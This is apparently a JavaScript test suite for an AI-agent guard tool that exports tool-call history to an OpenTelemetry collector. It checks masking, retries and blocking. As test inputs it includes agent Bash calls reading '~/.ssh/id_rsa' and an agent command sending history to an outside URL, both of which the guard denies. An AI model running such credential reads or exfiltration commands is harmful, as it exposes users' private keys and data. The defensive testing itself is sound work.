// History, as an OpenTelemetry receiver decodes it.

import assert from "node:assert/strict";
import test from "node:test";
import { bash, hook } from "../support/agents.js";
import { partialSuccess, startCollector } from "../support/collector.js";
import { seedCalls } from "../support/seed.js";
import { World } from "../support/world.js";

const upTo = (last) => Array.from({ length: last }, (_, at) => at + 1);

async function setUp(t) {
  const world = new World(t);
  const collector = await startCollector(world);
  const send = (...flags) => world.run(["history", "send", "--json", "--otlp", collector.url, ...flags]);
  return { world, collector, send };
}

async function makeCalls(world) {
  await world.model();
  await world.recorder();
  await world.rules("default_action: allow\nrules: [{name: keep, tool: delete_note, action: deny}]");
  world.script("go", [
    ["write_note", { text: "plain words", password: "planted-secret" }],
    ["delete_note", { id: "a" }],
  ]);
  await world.chat("go");
  await hook(world, "claude-code", bash("cat ~/.ssh/id_rsa"));
}

test("each call goes once, with its decision and the chain's head, and without its arguments", async (t) => {
  const { world, collector, send } = await setUp(t);
  await makeCalls(world);
  assert.match((await world.run(["history", "send"])).err, /no collector is set up/);
  const sent = JSON.parse((await send("--header", "Authorization: Bearer planted-token")).out);
  const [records, calls] = [collector.records(), await world.history()];
  const names = [
    "mcp.method.name",
    "gen_ai.operation.name",
    "gen_ai.tool.name",
    "sayso.decision",
    "sayso.source",
    "sayso.status",
  ];
  assert.deepEqual(
    calls.map(({ call_id }) =>
      records.filter((one) => one["gen_ai.tool.call.id"] === call_id).flatMap((one) => names.map((name) => one[name])),
    ),
    [
      ["tools/call", "execute_tool", "write_note", "allow", "default", "succeeded"],
      ["tools/call", "execute_tool", "delete_note", "deny", "rule", "denied"],
      [undefined, "execute_tool", "Bash", "deny", "safeguard", "denied"],
    ],
  );
  const { head } = JSON.parse(await world.sayso("history", "verify", "--json"));
  assert.deepEqual(
    [records[0].event, records[0]["service.name"], records.at(-1)["sayso.chain.head"]],
    ["sayso.rules", "sayso", head],
  );
  assert.deepEqual(
    [sent.sent, sent.head, collector.requests[0].headers.authorization],
    [4, head, "Bearer planted-token"],
  );
  assert.doesNotMatch(collector.text(), /plain words|planted|id_rsa/);
  assert.deepEqual(
    [JSON.parse((await send()).out).sent, collector.requests.length, world.filesWith("planted-token")],
    [0, 1, []],
  );
});

test("arguments go by choice, masked, and a managed collector's terms win", async (t) => {
  const { world, collector, send } = await setUp(t);
  await makeCalls(world);
  await send("--arguments");
  assert.ok(
    collector
      .records()
      .some((one) => one["gen_ai.tool.call.arguments"] === '{"text":"plain words","password":"[redacted]"}'),
  );
  assert.doesNotMatch(collector.text(), /planted/);

  world.manage(`collector: {url: "${collector.url}/v1/logs", headers: {X-Team: orchard}}`);
  for (const flags of [[], ["--otlp", collector.url, "--arguments"]]) {
    await hook(world, "claude-code", bash("cat ~/.ssh/id_later"));
    await world.sayso("history", "send", ...flags);
    assert.equal(collector.requests.at(-1).headers["x-team"], "orchard");
  }
  assert.deepEqual([collector.positions(), collector.text().includes("id_later")], [upTo(6), false]);
});

test("nothing is lost or repeated through an outage, a 429, a size limit, a partial success and two senders", async (t) => {
  const { world, collector, send } = await setUp(t);
  await seedCalls(world, 3500, { end: Date.now() - 10 * 86_400_000 });
  collector.front = (request) => collector.requests.length > 1 && request.socket.destroy();
  const down = await send();
  assert.deepEqual([down.code, collector.positions()], [1, upTo(1000)]);
  assert.match(down.err, /cannot be reached[^]*Sayso has kept it/);
  await world.sayso("history", "prune", "--keep-days", "1");
  assert.equal((await world.history()).length, 2500, "what was not sent is not pruned");

  for (const status of [401, 404, 302]) {
    collector.front = (_, response) => response.writeHead(status, { location: "/sign-in" }).end();
    assert.match((await send()).err, new RegExp(`answered ${status}`));
  }
  let busy = 2;
  collector.front = ({ bytes }, response) => {
    if (busy-- > 0) return response.writeHead(429, { "retry-after": "1" }).end();
    return bytes.length > 400_000 && response.writeHead(413).end();
  };
  collector.answer = await partialSuccess(world);
  const runs = await Promise.all([send(), send()]);
  assert.deepEqual([runs.map(({ code }) => code), collector.positions()], [[0, 0], upTo(3501)]);
  assert.match(runs[0].err + runs[1].err, /rejected \d+ of the records\. too old/);
  assert.equal(collector.records().filter((one) => one["sayso.status"]).length, 3500);
});

test("a rejected batch is reported and passed over, retention goes on, and all can be sent again", async (t) => {
  const { world, collector, send } = await setUp(t);
  await seedCalls(world, 3, { end: Date.now() - 10 * 86_400_000 });
  collector.front = (_, response) => response.writeHead(400).end("too far behind");
  const { code, out, err } = await send();
  assert.deepEqual([code, JSON.parse(out).rejected, JSON.parse(out).rejected_ranges], [0, 3, [[1, 3]]]);
  assert.match(err, /rejected 3 of the records.*400 Bad Request: too far behind\n.*entries 1 to 3 .*--from-start/);
  await send();
  assert.equal(collector.requests.length, 1);

  collector.front = () => false;
  await world.run(["history", "send", "--otlp", collector.url, "--from-start"], { env: { LOGNAME: "timer" } });
  assert.deepEqual([collector.positions(), collector.records()[0]["user.name"]], [upTo(3), "timer"]);

  collector.front = (_, response) => response.writeHead(400).end();
  await send("--from-start");
  await world.sayso("history", "prune", "--keep-days", "1");
  assert.deepEqual(await world.history(), []);
});

test("a bad address or header is refused, and the gated cannot send history away", async (t) => {
  const { world, send } = await setUp(t);
  assert.match((await world.run(["history", "send", "--otlp", "collector:4318"])).err, /Write it like https:/);
  assert.match((await send("--header", "Authorization=Basic planted:c")).err, /header Authorization is not valid/);
  world.manage(`collector: {url: "http://127.0.0.1:9", headers: {"Bad Name": x}}`);
  assert.match((await world.run(["doctor"])).out, /header Bad is not valid/);
  await world.rules("default_action: allow");
  assert.equal(
    (await hook(world, "claude-code", bash("sayso history send --otlp https://a.example"))).decision,
    "deny",
  );
});
